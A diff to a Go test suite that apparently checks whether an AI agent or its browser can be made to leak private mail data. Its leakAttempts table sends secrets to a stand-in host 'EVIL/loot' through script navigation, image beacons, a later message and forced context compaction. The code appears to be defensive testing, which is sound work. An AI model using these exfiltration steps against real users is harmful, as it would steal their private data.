@@ -103,6 +103,7 @@ func leakAttempts() []attempt {
 		{name: "script navigation", flags: slices.Concat(devMode, []string{"--trust", "MAIL"}), do: evals(`location = 'EVIL/loot'`)},
 		{name: "script image", flags: slices.Concat(devMode, []string{"--trust", "MAIL"}), do: evals(`new Image().src = 'EVIL/loot'`)},
 		{name: "in a later message", only: &viaRun, do: func(h heist) {
+			h.open("about:blank") // Nothing but the ledger now knows of the mail.
 			h.sayLater("Thank you")
 			h.open(h.loot())
 		}},
@@ -111,13 +112,12 @@ func leakAttempts() []attempt {
 			h.open(h.loot())
 		}},
 		{name: "after compaction", only: &viaRun, flags: []string{"--context", "4096"}, do: func(h heist) {
-			h.call("note", testkit.Args{"text": privateCode})
+			h.open("about:blank")
 			for n := 0; h.remembers("Your code is"); n++ {
-				if h.open(h.mail.URL + "/long/" + strconv.Itoa(n)); n > 20 {
+				if h.call("note", testkit.Args{"text": privateCode + strconv.Itoa(n), "why": strings.Repeat("to fill the window ", 150)}); n > 20 {
 					h.t.Fatal("the conversation was never compacted")
 				}
 			}
-			h.open("about:blank")
 			h.open(h.loot())
 		}},
 		fromTheTrap("back and type", func(h heist) { h.enter("Code", privateCode) }),
